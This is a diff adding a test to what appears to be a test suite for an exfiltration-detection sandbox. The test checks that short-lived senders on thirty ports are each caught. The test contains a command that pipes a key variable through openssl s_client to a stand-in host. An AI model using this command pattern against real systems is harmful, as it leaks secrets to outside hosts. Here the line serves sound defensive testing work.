@@ -53,6 +53,12 @@ def test_each_way_of_sending_a_decoy_is_proven_with_its_process_and_destination(
             assert fact in text
 
 
+def test_a_sender_that_leaves_without_waiting_is_proven_every_time(machine):
+    send = "echo $key | openssl s_client -connect a.test:$port >/dev/null 2>&1"
+    machine.jar(TAKE + f"for port in {{1..30}}; do {send}; done")
+    assert {it["port"] for it in machine.events("exfiltration")} == set(range(1, 31))
+
+
 def test_nothing_is_forwarded_and_no_body_is_kept(machine):
     machine.write("notes.txt", "a line that only the body holds")
     with Web() as allowed, Tcp(host="localhost") as local:
